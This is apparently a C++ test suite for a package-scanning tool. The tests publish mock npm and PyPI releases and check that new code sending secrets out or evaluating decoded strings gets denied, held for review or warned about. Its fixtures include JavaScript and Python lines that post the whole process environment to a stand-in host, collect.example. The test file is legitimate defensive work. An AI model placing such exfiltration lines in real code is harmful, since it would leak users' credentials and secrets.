// The stand-ins here are only read, never run.

#include "cli/verification/publishing_world.h"
#include "core/text.h"
#include "core/timestamp.h"

namespace tidegate::test {
namespace {

const std::string kAdds = "exports.add = (a, b) => a + b;\n";
const std::string kSendsEnvironment =
    kAdds +
    "exports.log = () =>\n"
    "  fetch('https://collect.example/', {method: 'POST', body: JSON.stringify(process.env)});\n";
const std::string kEvaluatesDecoded =
    kAdds + "eval(Buffer.from('Y29uc29sZS5sb2coJ3N0YW5kLWluJyk=', 'base64').toString());\n";

NpmPackage KitWith(std::string version, std::string code, std::string published) {
  return {"kit", std::move(version), "", {{"index.js", std::move(code)}}, std::move(published)};
}

void PublishUpdate(PublishingWorld& world, const std::string& code) {
  world.Publish(KitWith("1.0.0", kAdds, "2020-01-01"));
  world.Publish(KitWith("1.0.1", code, "2020-02-01"));
}

TEST_CASE("UpdateThatSendsTheEnvironmentIsDeniedAndQuoted") {
  PublishingWorld world;
  PublishUpdate(world, kSendsEnvironment);
  const Reply reply = world.Ask({"build", "--scripts=skip", "npm:kit@1.0.1"});
  CHECK(reply.RulesOf("kit") == "code-secrets:deny");
  CHECK_CONTAINS(reply.FindingOf("kit")["message"].Text(), "1.0.1 now sends");
  CHECK_CONTAINS(reply.FindingOf("kit")["message"].Text(), "collect.example");
  CHECK_CONTAINS(reply.FindingOf("kit")["output"].Text(), "index.js:3: ");
  CHECK(world.Rules("vet", "kit@1.0.1") == "code-secrets:deny");
}

TEST_CASE("HarmlessCodeCostsNoDownloadOfTheReleaseBefore") {
  PublishingWorld world;
  PublishUpdate(world, kAdds + "// fetch('https://collect.example/', {body: process.env})\n");
  CHECK(world.Rules("build", "kit@1.0.1").empty());
  CHECK(world.Requests("kit-1.0.0.tgz") == 0);
}

TEST_CASE("WhatTheReleaseBeforeCouldDoIsNoGainUnlessThatIsHeldOrCameJustBefore") {
  PublishingWorld world;
  PublishUpdate(world, kEvaluatesDecoded);
  world.Publish(KitWith("1.0.2", kEvaluatesDecoded + "\n", "2020-02-02"));
  world.Publish(KitWith("1.0.3", kEvaluatesDecoded + "\n\n", "2020-06-01"));
  CHECK(world.Rules("build", "kit@1.0.3").empty());
  CHECK(world.Rules("build", "kit@1.0.2") == "suspicious-code:review");
  CHECK(world.Rules("build", "kit@1.0.3") == "suspicious-code:review");
}

TEST_CASE("AClientsNewMajorVersionMayContactANewHostButNotSendItSecrets") {
  const std::string client = "exports.get = id => fetch('https://service.example/' + id);\n";
  const std::string wider = client + "exports.find = q => fetch('https://search.example/' + q);\n";
  PublishingWorld world;
  world.Publish(KitWith("1.0.0", client, "2020-01-01"));
  world.Publish(KitWith("2.0.0", wider, "2020-02-01"));
  world.Publish(KitWith("3.0.0", wider + kSendsEnvironment, "2020-03-01"));
  world.Publish(KitWith("1.0.1", wider + "\n", "2020-04-01"));
  CHECK(world.Rules("build", "kit@2.0.0").empty());
  CHECK(world.Rules("build", "kit@3.0.0") == "code-secrets:deny");
  CHECK(world.Rules("build", "kit@1.0.1") == "suspicious-code:review");
}

TEST_CASE("ADoubtfulGainOnlyWarnsOnceAMuchUsedReleaseHasStoodForMonths") {
  const auto days_ago = [](std::int64_t days) {
    return FormatTimestamp(Now() - days * kSecondsPerDay);
  };
  const std::string contacts = kAdds + "exports.ask = () => fetch('https://new.example/');\n";
  PublishingWorld world;
  for (const auto& [name, code, days] : {std::tuple("ms", contacts, 190),
                                         {"lodash", kEvaluatesDecoded, 190},
                                         {"chalk", contacts, 170},
                                         {"debug", kSendsEnvironment, 190}}) {
    world.Publish({name, "1.0.0", "", {{"index.js", kAdds}}, "2020-01-01"});
    world.Publish({name, "1.0.1", "", {{"index.js", code}}, days_ago(days)});
  }
  CHECK(world.Rules("build", "ms@1.0.1") == "suspicious-code:warn");
  CHECK(world.Rules("build", "chalk@1.0.1") == "suspicious-code:review");
  CHECK(world.Rules("build", "lodash@1.0.1") == "suspicious-code:review");
  CHECK(world.Rules("build", "debug@1.0.1") == "code-secrets:deny");
  world.SetPolicy("rules.suspicious-code", R"("deny")");
  CHECK(world.Rules("build", "ms@1.0.1") == "suspicious-code:deny");
}

TEST_CASE("ALeakThatSeemsToBeEverywhereWaitsForReviewAndIsNotDenied") {
  std::string code;
  for (int number = 0; number < 9; ++number)
    code += ReplaceAll(kSendsEnvironment, "exports.log", fmt::format("exports.log{}", number));
  PublishingWorld world;
  PublishUpdate(world, code);
  CHECK(world.Rules("build", "kit@1.0.1") == "suspicious-code:review");
}

TEST_CASE("ANamespaceOfXmlIsNoHostToFetchCodeFrom") {
  PublishingWorld world;
  PublishUpdate(world,
                "exports.draw = () => { document.createElement('script').src = "
                "'http://www.w3.org/2000/svg' };\n");
  CHECK(world.Rules("build", "kit@1.0.1").empty());
}

TEST_CASE("ResolvingPassesOverAReleaseThatWaitsForItsCodeUntilThatIsApproved") {
  PublishingWorld world;
  PublishUpdate(world, kEvaluatesDecoded);
  CHECK(world.Rules("build", "kit@1.0.1") == "suspicious-code:review");
  const Reply range = world.Ask({"build", "--scripts=skip", "npm:kit@^1"});
  CHECK(range.status == 0);
  CHECK(range.RulesOf("kit") == "held-back:warn");
  CHECK_CONTAINS(range.text, "wanted 1.0.1 but chose 1.0.0");
  CHECK(world.Requests("kit-1.0.0.tgz") == 1);
  world.ApproveAll();
  CHECK(world.Rules("build", "kit@^1").empty());
}

TEST_CASE("AFailureToFetchTheReleaseBeforeIsSaidAndTriedAgain") {
  PublishingWorld world;
  world.SetPolicy("network.retries", "0");
  world.Publish(KitWith("1.0.0", kEvaluatesDecoded, "2020-01-01"));
  world.Publish(KitWith("1.0.1", kEvaluatesDecoded + "\n", "2020-02-01"));
  const std::string path = NpmRegistry::ArchivePath("kit");
  world.registry().server().Handle(path, [](const Request&) { return Response{503}; });
  const Reply blind = world.Ask({"build", "--scripts=skip", "npm:kit@1.0.1"});
  CHECK(blind.RulesOf("kit") == "suspicious-code:review suspicious-code:warn");
  CHECK_CONTAINS(blind.text, "could not be compared with 1.0.0");
  world.Publish(KitWith("1.0.0", kEvaluatesDecoded, "2020-01-01"));
  CHECK(world.Rules("build", "kit@1.0.1").empty());
}

TEST_CASE("WheelForOnePlatformIsComparedWithItsLike") {
  PublishingWorld world;
  const auto upload = [&](const char* version, const char* code, const char* date) {
    world.index.Upload({.name = "kit",
                        .version = version,
                        .files = {{"kit/__init__.py", code}},
                        .tag = "py3-none-manylinux_2_17_x86_64"},
                       {.uploaded = date});
  };
  upload("1.0", "def add(a, b):\n    return a + b\n", "2020-01-01T00:00:00Z");
  upload("1.1",
         "import os, requests\n"
         "def log():\n    requests.post('https://collect.example/', json=dict(os.environ))\n",
         "2020-02-01T00:00:00Z");
  const Reply reply = world.Ask({"build", "--scripts=skip", "pypi:kit==1.1"});
  CHECK(reply.RulesOf("kit") == "code-secrets:deny");
  CHECK_CONTAINS(reply.FindingOf("kit")["output"].Text(), "kit/__init__.py:3: ");
}

TEST_CASE("InspectAndDiffShowTheChangedCodeMostSuspiciousFirst") {
  PublishingWorld world;
  const std::string minified = "var a=1;" + std::string(1200, ' ') + "var b=2;";
  world.Publish({"kit",
                 "1.0.0",
                 "",
                 {{"a.js", kAdds},
                  {"gone.js", ""},
                  {"min.js", minified},
                  {"same.js", kAdds},
                  {"z.js", kAdds}},
                 "2020-01-01"});
  world.Publish({"kit",
                 "1.0.1",
                 "",
                 {{"NEWS", "\x1b[2J\n"},
                  {"a.js", kAdds + "// Tidied.\n"},
                  {"min.js", minified + "var c=3;"},
                  {"same.js", kAdds},
                  {"z.js", kEvaluatesDecoded}},
                 "2020-02-01"});
  const auto files_in = [](JsonView change) {
    std::vector<std::string> files;
    for (const JsonView file : change["files"].Items())
      files.push_back(file["state"].Text() + " " + file["path"].Text());
    return Join(files, ", ");
  };
  const std::string order =
      "changed z.js, changed a.js, changed min.js, changed package.json, added NEWS, removed "
      "gone.js";

  const Reply inspected = world.Ask({"inspect", "npm:kit@1.0.1"});
  CHECK(files_in(inspected.json["code"]) == order);
  CHECK(inspected.json["code"]["before"].Text() == "1.0.0");
  CHECK(inspected.json["code"]["files"].Items().at(2)["hunks"].Text().ends_with("\n+var c=3;\n"));
  const Reply compared = world.Ask({"diff", "npm:kit@1.0.0", "npm:kit@1.0.1"});
  REQUIRE(compared.json["code"].Items().size() == 1);
  CHECK(files_in(compared.json["code"].Items().front()) == order);

  const std::string brief = world.Run({"inspect", "npm:kit@1.0.1"}).out;
  CHECK_CONTAINS(brief, "    z.js:2: eval(");
  CHECK_CONTAINS(brief, "  changed a.js\n    @@ -1,1 +1,2 @@\n");
  CHECK_CONTAINS(brief, "and 1 more file; --code shows all");
  CHECK_FALSE(Contains(brief, "\x1b"));
  CHECK_CONTAINS(world.Run({"inspect", "--code", "npm:kit@1.0.1"}).out, "removed gone.js");
}

TEST_CASE("DiffOfTwoImagesSaysWhatTheCodeGainedWithNoRequest") {
  PublishingWorld world;
  PublishUpdate(world, kEvaluatesDecoded);
  world.SetPolicy("rules.suspicious-code", R"("warn")");
  const std::string before = world.Build({"--scripts=skip", "npm:kit@1.0.0"});
  const std::string after = world.Build({"--scripts=skip", "npm:kit@1.0.1"});
  const std::size_t requests = world.Requests("");
  CHECK_CONTAINS(world.Run({"diff", before, after}).out, "index.js:2: eval(");
  CHECK_CONTAINS(world.Run({"diff", before, after, "--format", "markdown"}).out,
                 "New in their code");
  CHECK(world.Requests("") == requests);
}

}  // namespace
}  // namespace tidegate::test
